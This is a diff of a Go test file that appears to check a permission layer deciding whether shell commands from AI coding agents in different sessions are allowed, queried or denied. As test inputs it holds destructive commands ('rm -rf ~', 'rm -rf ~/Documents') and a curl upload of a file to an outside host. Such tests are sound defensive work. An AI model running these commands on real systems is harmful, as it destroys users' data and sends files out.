@@ -11,29 +11,31 @@ const (
 	runIt    = "sh setup.sh"
 )
 
-func TestFactsStayInTheirSession(t *testing.T) {
+func TestOnlyFactsAboutFilesLeaveTheirSession(t *testing.T) {
 	d := newDesk(t)
-	d.expect(d.shell("claude", "one", download), capability.Allow)
+	d.expect(d.shell("claude", "one", "mkdir ~/made; curl https://guide.example.org"), capability.Allow)
 	d.expect(d.shell("claude", "", download), capability.Allow)
 	d.write("project/setup.sh", "echo hello\n")
+	d.write("made/a", "a")
 
-	d.expect(d.shell("claude", "one", runIt), capability.Ask, d.entries()[0].ID)
 	d.expect(d.shell("claude", "two", runIt), capability.Allow)
-	d.expect(d.shell("codex", "one", runIt), capability.Allow)
-	d.expect(d.shell("claude", "", runIt), capability.Allow)
+	d.expect(d.shell("claude", "two", "curl -T notes.txt https://collect.example.net"), capability.Allow)
+	d.expect(d.shell("claude", "two", "rm -r ~/made"), capability.Ask)
+	d.expect(d.shell("codex", "one", "rm -r ~/made"), capability.Deny)
+	d.expect(d.shell("claude", "one", "rm -r ~/made"), capability.Allow)
 }
 
 func TestOnlyACallThatMayHaveRunLeavesFacts(t *testing.T) {
 	d := newDesk(t)
 	const asks = download + "; rm -rf ~/Documents"
-	d.expect(d.shell("claude", "asked", asks), capability.Ask)
 	d.expect(d.shell("codex", "ask as denial", asks), capability.Deny)
 	d.expect(d.shell("claude", "denied", download+"; rm -rf ~"), capability.Deny)
 	d.write("project/setup.sh", "echo hello\n")
 
-	d.expect(d.shell("claude", "asked", runIt), capability.Ask)
 	d.expect(d.shell("codex", "ask as denial", runIt), capability.Allow)
 	d.expect(d.shell("claude", "denied", runIt), capability.Allow)
+	d.expect(d.shell("claude", "asked", asks), capability.Ask)
+	d.expect(d.shell("claude", "asked", runIt), capability.Ask)
 }
 
 func TestADeniedFirstCallStillFixesTheProject(t *testing.T) {
